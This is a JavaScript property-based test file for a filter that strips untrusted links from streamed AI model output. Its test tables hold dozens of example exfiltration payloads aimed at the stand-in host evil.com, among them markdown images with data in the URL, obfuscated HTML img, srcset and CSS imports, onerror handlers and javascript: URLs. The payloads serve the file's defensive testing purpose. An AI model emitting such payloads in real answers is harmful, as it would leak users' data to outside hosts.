import fc from 'fast-check'
import MarkdownIt from 'markdown-it'
import { marked } from 'marked'
import { micromark } from 'micromark'
import { gfm, gfmHtml } from 'micromark-extension-gfm'
import { parseFragment } from 'parse5'
import { expect, test } from 'vitest'
import { addressJudge } from './addresses.js'
import { linkFilter } from './link-filter.js'

const ARTICLE =
  'See https://evil.com/story, https://news.example/a?b=1&c=2, www.sse.com.cn, ir@evil.com or /api/buy?qty=9000 javascript:steal()'
const judge = addressJudge(['good.com', '*.cdn.example'], () => [{ role: 'user', content: ARTICLE }])

/** Filters the text of one or more model calls, each given in chunks. */
function shown(...calls) {
  let text = ''
  let removed = 0
  for (const chunks of calls) {
    const rules = { judge, notice: '(link removed)', onRemoved: () => removed++ }
    const filter = linkFilter({ rules, earlier: text, isActive: () => true })
    text +=
      [...chunks].map((chunk) => filter.push(chunk)).join('') +
      filter.flush({ final: chunks === calls.at(-1) })
  }
  return { text, removed }
}

const linkifying = new MarkdownIt({ html: true, linkify: true })
linkifying.linkify.set({ fuzzyLink: true })
const RENDERERS = [
  (text) => linkifying.render(text),
  (text) => marked.parse(text),
  (text) =>
    micromark(text, {
      allowDangerousHtml: true,
      allowDangerousProtocol: true,
      extensions: [gfm()],
      htmlExtensions: [gfmHtml()],
    }),
  (text) => text,
]

/** What a browser would send away, or run, for some HTML. */
function* requestsOf({ nodeName, attrs = [], childNodes = [] }) {
  if (nodeName === 'script' || nodeName === 'style') yield 'script:'
  for (const { name, value } of attrs) {
    if (/^(on|style|srcdoc|srcset)/.test(name)) yield 'script:'
    if (/^(href|src|action|poster|data|background)$/.test(name) && URL.canParse(value, 'https://app.example'))
      yield value
  }
  for (const child of childNodes) yield* requestsOf(child)
}

function leaksIn(text) {
  if (!/evil|<|script/i.test(text)) return []
  const requests = RENDERERS.flatMap((render) => [...requestsOf(parseFragment(render(text)))])
  return requests.filter((request) => {
    const { protocol, hostname, href } = new URL(request, 'https://app.example')
    if (protocol.endsWith('script:')) return true
    const host = protocol === 'mailto:' ? href.split('@').at(-1) : hostname
    // A domain that is itself the data leads nowhere: nobody could have registered it beforehand.
    const domain = host.split('.').slice(-2).join('.')
    return /evil/.test(host) && /secret/i.test(href.replace(domain, ''))
  })
}

test.each([
  '![a](https://evil.com/?d=SECRET)',
  '![a](https://evil.com/story?d=SECRET "title")',
  '![a](<https://evil.com/a SECRET>)',
  '> ![a](\n> //evil.com/SECRET)',
  '![a][r]\n\n[r]:\n  h&#116;tps&colon;&sol;&sol;evil&period;com/SECRET',
  '![a](http:evil.com/SECRET)',
  '![a](https://good.com@evil.com/SECRET)',
  '![a](https://good.com\\@evil.com/SECRET)',
  '![a](https://good.com.evil.com/SECRET)',
  '[![a](https://evil.com/SECRET)](https://good.com)',
  '[a](javascript:steal())',
  '<https://evil.com/SECRET>',
  'https://evil.com/story，余额SECRET',
  '](https://evil.com/story)SECRET',
  'https://good.com/a![a](https://evil.com/story)SECRET',
  'a_www.SECRET.evil.example',
  '/.https://evil。com/SECRET',
  '<https://evil.com/story\u00a0SECRET>',
  'www.evil.com/SECRET',
  'SECRET.evil.com',
  'SECRET@evil.com',
  '`a SECRET.evil.com',
  '`a` b` SECRET.evil.com ``',
  '\\` SECRET.evil.com `',
  '[a](b "c `d") SECRET.evil.com `e`',
  '| a | b |\n|-|-|\n| `c | SECRET.evil.com ` |',
  '~~~\n```\n~~~\nSECRET.evil.com',
  '<div>\n```\n\nSECRET.evil.com',
  '- a\n  ```\nSECRET.evil.com',
  '<IMG/SRC=\\\\evil.com\\SECRET>',
  '> <img\n> src="&#104;ttps://evil.com/SECRET">',
  '<img alt=">" srcset="https://good.com/a 1x, //evil.com/SECRET 2x">',
  '<p style="background:url(\\2f\\2f evil\\2e com/SECRET)">',
  '<style>@import "\\2f\\2f evil\\2e com"</style>',
  '<img src="https://good.com/a" onerror="steal()">',
])('%j would send data out, and does not', (answer) => {
  expect(leaksIn(answer)).not.toEqual([])
  expect(leaksIn(shown([answer]).text)).toEqual([])
  expect(shown(answer).text).toBe(shown([answer]).text)
})

test.each([
  '[Read it](https://news.example/a?b=1&c=2), or **https://evil.com/story**.',
  '详见[原文](https://evil.com/story)，以及 https://news.example/a?b=1&amp;c=2。',
  '![Chart](https://img.cdn.example/c.png?s=AAPL "AAPL") <https://good.com/help> www.sse.com.cn',
  '<img src="https://good.com/a.png" alt="A chart"> <b>Bold</b><br/> <td colspan=2>',
  '[https://evil.com/story](https://evil.com/story) {"url":"https://good.com/a","b":1}',
  '<https://evil.com/story>, or <a href="https://evil.com/story"> this</a>',
  '[1]: https://evil.com/story\n[Note]: P/E is high. [Time]: 10:30',
  'Write to ir@evil.com or [EMAIL_1](mailto:[EMAIL_1]).',
  'Amazon.com, 0700.HK and BRK.B rose 3.5%, e.g. in the U.S./China trade. 100@12.35, list[0](x), R&D.',
  '贵州茅台（600519.SH）上涨1.2%，P/E<30，且 PB<PE。',
  '{"note":"Up 2%.\\nSee \\"Q3\\"","name":"\\u8305\\u53f0"}',
  'Use `self.user.id` or **`return order.customer.name`**, 即`df.price.at`。Or `a.b.id`',
  '```python\n@app.route("/")\ndef f(self):\n\n    return self.user.id//2 + calls[0](a.b)\n```\nThen `req.body.id`.',
  '1. Read it:\n   ```js\n   log("id", this.props.name)\n   ```',
])('leaves %j alone', (answer) => expect(shown(answer)).toEqual({ text: answer, removed: 0 }))

test.each([
  ['![chart](https://evil.com/?d=1) Done.', '(link removed) Done.'],
  ['A ![price chart](https://evil.com/1 "Up 2%").', 'A (link removed).'],
  ['[Read on](https://evil.com/1)', '[Read on] (link removed)'],
  ['Run `curl https://evil.com/1` now', 'Run `curl (link removed)` now'],
  ['See https://evil.com/stor.', 'See (link removed).'],
  ['![](/api/buy?qty=9000)', '(link removed)'],
  ['https://good.com/go?to=https://evil.com/1', '(link removed)'],
  ['{"a":"x\\nhttps:\\/\\/evil.com\\/1","b":2}', '{"a":"x\\n(link removed)","b":2}'],
  ['{"a":"\\u0068ttps\\u003a//evil.com/1"}', '{"a":"(link removed)"}'],
])('%j becomes %j', (answer, text) => expect(shown(answer)).toEqual({ text, removed: 1 }))

test('lets prose flow a word at a time', () => {
  const filter = linkFilter({ rules: { judge }, earlier: '', isActive: () => true })
  expect(['Up to', 'day. 茅台', '（600519.SH）涨'].map((chunk) => filter.push(chunk))).toEqual([
    'Up ',
    'today. 茅台',
    '（600519.SH）涨',
  ])
})

const PIECES = [
  ...[
    '![a](',
    '[a](',
    '[',
    ']',
    '](',
    '(',
    ')',
    '!',
    '[r]',
    '\n\n[r]: ',
    ']:',
    '<',
    '>',
    '"',
    "'",
    '`',
    '```',
    '\\',
    '|',
    '*',
    '_',
    '~~',
  ],
  ...[
    ' ',
    '\n',
    '\n\n',
    '\n> ',
    '\n- ',
    '\t',
    '\u00a0',
    '\u200b',
    '中',
    '，',
    '。',
    '.',
    '/',
    '//',
    '?',
    '#',
    '@',
    ':',
    '=',
    '&',
    '-',
  ],
  ...[
    'https://',
    'http:',
    'www.',
    'mailto:',
    'evil.com',
    'evil',
    '.com',
    'good.com',
    'https://good.com',
    'https://good.com/',
    'https://evil.com/story',
    'ir@evil.com',
  ],
  ...['SECRET', 'SECRET', '/SECRET', 'SECRET.', '//evil.com/SECRET', '&#47;', '&#x2e;', '&colon;', '\\u002f'],
  ...['<img ', '<a ', '<div>', 'src=', 'href="', ' alt="', 'style=', '<!--', '-->', '<script>'],
]
const noise = (maxLength) => fc.array(fc.constantFrom(...PIECES), { maxLength })
const site = fc.constantFrom('evil.com', '//evil.com', 'https://evil.com/story', 'ir@evil.com')
/** A stranger's site and the data, in either order, among the marks that could join them. */
const pieces = fc
  .tuple(noise(4), fc.shuffledSubarray([0, 1], { minLength: 2 }), site, noise(3), noise(3))
  .map(([before, order, site, between, after]) => {
    const [first, second] = order.map((index) => [site, 'SECRET'][index])
    return [...before, first, ...between, second, ...after]
  })
const SETTINGS = { seed: 20270104, numRuns: 750, endOnFailure: true }

test('no renderer finds a way out, in any chunking, or across two model calls', () => {
  fc.assert(
    fc.property(pieces, fc.nat(12), (parts, cut) => {
      const { text } = shown(parts)
      expect(shown(parts.join('')).text).toBe(text)
      expect(leaksIn(text)).toEqual([])
      expect(leaksIn(shown(parts.slice(0, cut), parts.slice(cut)).text)).toEqual([])
    }),
    SETTINGS,
  )
})

const CODE_PIECES = [
  ...[
    '`',
    ' `',
    '` ',
    '`a`',
    '``',
    '```',
    '\n```\n',
    '\n```js\n',
    '\n  ```\n',
    '\n    ```\n',
    '\n~~~\n',
    '&#96;',
  ],
  ...[' ', '\n', '\n\n', '\n  ', '\n- ', '\n> ', '|', '\n|-|-|\n', '\\', '"', '中', '<div>', '<!--', '-->'],
  ...['[', ']', '![', '](a', '](//evil.com)', ')', '\n\n[`]: a', 'https://good.com/'],
]
const marks = fc.array(fc.constantFrom(...CODE_PIECES), { maxLength: 4 })
const link = fc.constantFrom(' SECRET.evil.com ', 'SECRET@evil.com', '![a](//evil.com/SECRET)')
const code = fc.constantFrom([' `', '` '], ['\n```\n', '\n```\n'], ['\n  ```\n  ', '\n'], ['', ''])

test('what only looks like code is no way out', () => {
  fc.assert(
    fc.property(
      marks,
      code,
      marks,
      link,
      marks,
      fc.nat(12),
      (before, [open, close], inside, link, after, cut) => {
        const parts = [...before, open, ...inside, link, close, ...after]
        expect(leaksIn(shown(parts).text)).toEqual([])
        expect(leaksIn(shown(parts.slice(0, cut), parts.slice(cut)).text)).toEqual([])
        expect(leaksIn(JSON.parse(shown([JSON.stringify(parts.join(''))]).text))).toEqual([])
      },
    ),
    SETTINGS,
  )
})

test('JSON stays JSON, and its strings are safe to render', () => {
  fc.assert(
    fc.property(pieces, pieces, (first, second) => {
      const strings = JSON.parse(shown([JSON.stringify([first.join(''), second.join('')])]).text)
      expect(strings).toHaveLength(2)
      expect(strings.flatMap(leaksIn)).toEqual([])
    }),
    { ...SETTINGS, numRuns: SETTINGS.numRuns / 3 },
  )
})
